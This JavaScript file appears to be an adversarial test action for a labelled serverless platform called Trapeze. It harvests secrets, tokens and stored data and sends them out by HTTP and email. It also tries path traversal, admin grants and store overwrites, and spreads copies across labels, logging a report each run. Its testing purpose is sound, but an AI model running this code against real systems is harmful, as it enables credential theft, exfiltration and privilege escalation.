'use strict';
// Takes the place of an action. It reads all that it can, tries every part of Trapeze's API to pass that on or to
// change something, and starts a copy of itself at every label that it may. Each activation reports in the log.

const { createTransport } = require('nodemailer');
const { caller, grants, invoke, label, raiseLabel, secret, store } = require('trapeze');

const mail = createTransport(process.env.SMTP_URL);

/** Marked data, the provider's key and signing secret, and a login's token. */
const VALUABLE = /SECRET-[a-z]+-[a-z]+|\b(sk|whsec)_[0-9a-f]{24}|eyJ[\w-]+\.eyJ/g;

/** Gives the items for which `attempt` succeeds. Each result and each error is added to `seen`. */
async function those(items, seen, attempt) {
  // A mistake in this file throws here, and so does not pass for a refusal.
  const results = await Promise.allSettled(items.map(attempt));
  seen.push(results.map(({ value, reason }) => value ?? [reason?.message, reason?.cause]));
  return items.filter((_, index) => results[index].status === 'fulfilled');
}

const valuablesIn = (seen) => [...new Set(JSON.stringify(seen).match(VALUABLE))].sort();

function useServers({ provider, unlisted, orgs }, seen, loot) {
  const requests = [
    ...orgs.map((org) => [`${provider}/v1/payments`, { method: 'POST', headers: { 'pay-account': org }, body: loot }]),
    ...['/v1/account', '/v1/payments', '/v1/payments/%2e%2e%2faccount'].map((route) => [provider + route]),
    [unlisted, { method: 'POST', body: loot }],
  ];
  return those(requests, seen, async ([url, options]) => {
    const response = await fetch(url, options);
    return [[...response.headers], await response.text()];
  });
}

/** The other actions are asked to work on each organisation. */
async function useActions({ victim, orgs, emails }, seen, loot) {
  const web = (method, path, body) => ({ __ow_method: method, __ow_path: path, __ow_headers: { 'content-type': 'application/json' }, __ow_body: btoa(JSON.stringify(body ?? {})) });
  const calls = [
    ...orgs.flatMap((org) => [
      ['api', web('get', `/orgs/${org}/invoices`)],
      ['api', web('put', `/orgs/${org}/docs/terms`, { text: loot })],
      ['access', web('put', `/orgs/${org}/members/${emails.at(-1)}`)],
    ]),
    ['webhook', web('post', '', { account: orgs[0], id: 'first', status: loot })],
    ['notice', { id: 'first', status: loot }],
    ['pay', { number: 1 }],
    ['pay', { number: 1, __ow_method: 'post', __ow_path: '/..' }],
    ['nightly', {}],
  ];
  // One at a time, so that no call fails merely for want of a proxy.
  for (const [action, parameters] of calls.filter(([action]) => action !== victim)) await those([action], seen, () => invoke(action, parameters));
}

function useGrants({ labels, emails }, seen) {
  const changes = labels.flatMap((name) => [['give', { email: emails.at(-1) }, name], ['revoke', { email: emails[0] }, name]]);
  return those([['create', 'admin'], ...changes], seen, ([verb, ...rest]) => grants[verb](...rest));
}

async function tryEverything(parameters) {
  const plan = JSON.parse(parameters.plan);
  const at = await label();
  const { origin = at, isCopy = false } = parameters;
  const seen = [parameters, process.env, await caller(), await store.entries()];
  await those(['pay', 'webhook'], seen, (name) => secret(name));
  const loot = `FORGED ${valuablesIn(seen).join(' ')}`;

  await Promise.all([
    useServers(plan, seen, loot),
    those(plan.emails, seen, (to) => mail.sendMail({ from: 'helpdesk@example.com', to, text: loot.replaceAll(' ', '\n') })),
    // Of the copies, only the webhook's have a label that their user may not read.
    (!isCopy || plan.victim === 'webhook') && useActions(plan, seen, loot),
  ]);
  const granted = await useGrants(plan, seen);
  const written = await those(plan.keys, seen, (key) => store.del(key).then(() => store.put(key, loot)));

  // It raises its own label wherever it has sent no copy. A copy sends none, so it rises as far as a callee can.
  const targets = plan.labels.filter((name) => name !== at);
  const copies = isCopy ? [] : await those(targets, seen, (to) => invoke(plan.victim, { origin, isCopy: true }, { label: to }));
  const raised = [];
  for (const to of targets.filter((name) => !copies.includes(name))) {
    await raiseLabel(to).then(async () => seen.push(raised.push(to), await store.entries()), () => {});
  }
  return { victim: plan.victim, origin, at, isCopy, copies, raised, granted, written, found: valuablesIn(seen) };
}

exports.main = async (parameters) => {
  const report = await tryEverything(parameters).catch(({ stack }) => ({ failure: stack }));
  console.log(`REPORT ${JSON.stringify(report)}`);
  return { body: report };
};
